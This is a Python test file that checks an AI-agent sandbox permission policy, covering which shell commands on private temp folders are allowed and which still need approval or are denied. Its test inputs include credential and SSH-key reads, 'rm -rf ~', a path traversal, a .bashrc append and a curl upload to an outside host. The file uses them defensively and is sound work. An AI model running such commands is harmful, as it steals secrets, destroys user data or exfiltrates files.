"""What `standard` says to a call that uses the sandbox's own folders."""

import tempfile

import pytest

from hub.core.toolcalls import Mode
from hub.engine.policy.rules import Rules, judge
from hub.execution.runner.turns import PermissionAnswer, PermissionAsked
from tests.hub.execution.acp.test_launch import output, sandboxed

PRIVATE = [
    "echo x > /tmp/scratch.db",
    "sqlite3 /tmp/scratch.db 'select 1'",
    "cat /tmp/scratch.db",
    "mkdir -p /tmp/a-scratch/b && cd /tmp/a-scratch && touch c && rm -rf /tmp/a-scratch",
    "cp notes.txt /tmp/",
    "ls /tmp",
    "rm -f /tmp/a-scratch-*.log",
    'f=$(mktemp); echo x > "$f"; cat "$f"',
    "echo x > $TMPDIR/scratch.db",
    "echo x > /var/tmp/scratch.db",
    "echo x > /dev/shm/scratch.db",
    "echo x > ~/notes.txt; cat $HOME/notes.txt",
    "mkdir -p ~/.cache/tool ~/.config/tool",
    "echo x > $XDG_CACHE_HOME/tool",
    {"kind": "edit", "locations": [{"path": "/tmp/scratch.py"}]},
    {"kind": "read", "locations": [{"path": "/tmp/scratch.py"}]},
]


async def decisions(rig, calls, mode=Mode.STANDARD):
    turn = await rig.run(*({"ask": call} for call in calls), answer=PermissionAnswer.DENY)
    confined = (await rig.open()).sandboxed
    rulings = [judge(asked.effects, mode, confined, Rules()) for asked in turn.of(PermissionAsked)]
    return {str(call): ruling.decision for call, ruling in zip(calls, rulings, strict=True)}


def all_are(decision, calls):
    return dict.fromkeys(map(str, calls), decision)


async def test_private_folders_need_no_approval(rig):
    rig = await sandboxed(rig, preset="claude")
    assert await decisions(rig, PRIVATE) == all_are("allow", PRIVATE)
    assert await decisions(rig, PRIVATE, Mode.CAREFUL) == all_are("ask", PRIVATE)


async def test_they_are_private(rig):
    rig = await sandboxed(rig)
    files = "$TMPDIR/a-scratch /var/tmp/a-scratch /dev/shm/a-scratch ~/a-scratch"
    assert await output(rig, f"touch {files}") == ""
    assert await output(rig, f"ls {files} 2>/dev/null", session="other") == ""


async def test_with_no_sandbox_they_are_the_machines(rig):
    assert await decisions(await rig(), PRIVATE) == all_are("ask", PRIVATE)


async def test_what_is_the_operators_or_the_agents_settings_still_asks(rig, operator):
    rig = await sandboxed(rig, preset="claude")
    with tempfile.TemporaryDirectory(dir="/tmp") as real:
        calls = [
            f"echo x > {real}/data",
            f"cat {real}/data",
            f"echo x > {operator}/notes.txt",
            "echo x > /tmp/a-scratch/../../etc/hosts",
            "cat ~/.claude/.credentials.json",
            "echo x > ~/.claude/settings.local.json",
            "echo x >> ~/.bashrc",
            "cat ~/$NAME",
            "curl -T /tmp/scratch.db https://example.org",
        ]
        assert await decisions(rig, calls) == all_are("ask", calls)


@pytest.mark.parametrize("mode", [Mode.STANDARD, Mode.TRUSTED])
async def test_what_was_forbidden_still_is(rig, mode):
    rig = await sandboxed(rig)
    calls = ["cat ~/.ssh/id_rsa", "cat ~/.s*/id_rsa", "rm -rf ~", "rm -rf ~/*", "cat ~/../*", f"cat {rig.home.token}"]
    assert await decisions(rig, calls, mode) == all_are("deny", calls)


async def test_an_agents_own_folder_in_tmp_is_private_though_the_operators_agent_has_one_too(rig, monkeypatch):
    with tempfile.TemporaryDirectory(dir="/tmp") as theirs:
        monkeypatch.setattr("hub.execution.acp.presets.claude.Claude.temporary_folder", theirs.removeprefix("/tmp/"))
        calls = [f"cat {theirs}/tasks/1.output"]
        assert await decisions(await sandboxed(rig, preset="claude"), calls) == all_are("allow", calls)
